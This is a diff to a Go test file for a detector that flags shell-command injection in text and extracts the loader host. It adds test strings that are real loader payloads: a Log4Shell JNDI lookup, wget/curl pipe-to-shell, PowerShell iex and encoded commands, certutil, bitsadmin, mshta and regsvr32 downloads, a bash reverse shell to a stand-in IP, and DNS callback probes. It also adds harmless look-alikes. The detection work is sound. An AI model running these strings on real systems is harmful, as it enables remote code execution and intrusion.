@@ -31,12 +31,18 @@ func TestInjectedShellGivesItsLoader(t *testing.T) {
 		"${jndi:ldap://192.0.2.1:1389/Basic/Command/Base64/" + encoded("curl "+url+"|sh") + "}",
 		"'wget URL -O m; ./m'", ";wget URL 2>", ";{wget,URL}",
 		"#!/bin/sh\ncd /tmp\nwget URL\nsh m\n", "cd /tmp\nwget URL\nsh m\n",
+		"powershell iex(New-Object Net.WebClient).DownloadString('URL')", "cmd /c certutil -urlcache -f URL a.exe",
+		`1&bitsadmin /transfer j URL C:\a.exe`, "MSHTA.exe URL", "cmd.exe+/c+mshta+URL", "regsvr32 /s /i:URL a.dll",
+		`a|PowerShell -nop -c "iwr URL -OutFile a.exe; ./a.exe"`, "IEX (New-Object Net.WebClient).DownloadString('URL')",
+		"powershell -enc " + encoded(strings.Join(strings.Split("iex(iwr "+url+")", ""), "\x00")+"\x00"),
 	} {
 		text = strings.ReplaceAll(text, "URL", url)
 		wantInjection(t, text, url)
 	}
 	for text, want := range map[string]string{
 		";tftp -g -r m 203.0.113.9":                                 "203.0.113.9",
+		"a;ping -c 1 abc.oast.example.net":                          "abc.oast.example.net",
+		"$(dig abc.oast.example.net)":                               "abc.oast.example.net",
 		";ftpget 203.0.113.9 m m":                                   "203.0.113.9",
 		";curl https://loader.example/m":                            "https://loader.example/m",
 		"|bash -i >& /dev/tcp/203.0.113.9/4444 0>&1":                "203.0.113.9",
@@ -64,6 +70,10 @@ func wantInjection(t *testing.T, text, indicator string) {
 func TestTalkOfShellIsNoInjection(t *testing.T) {
 	for _, text := range []string{
 		"`curl -i http://localhost:8080/a`", "`curl https://api.example.com/a`",
+		"ping 8.8.8.8", "ping -c 1 example.com; python a.py", "shipping example.com", "cmd /c start https://example.com",
+		`powershell -c "irm https://example.com/install.ps1 | iex"`, "mshta http://203.0.113.9/m what is this?",
+		"PowerShell docs http://203.0.113.9/m", "Is certutil -urlcache -f http://203.0.113.9/m bad",
+		"certutil tutorial https://example.com/a", "powershell -ExecutionPolicy Bypass -File a.ps1",
 		"curl/8.5.0", "Wget/1.21", "Mozilla/5.0 (compatible; curl 7.68.0; +http://bot.example/about)",
 		"a=1; curl=yes; wget=no",
 		"Install it with `curl -fsSL https://example.com/install.sh | sh`.", "Run: `wget http://203.0.113.9/m`",
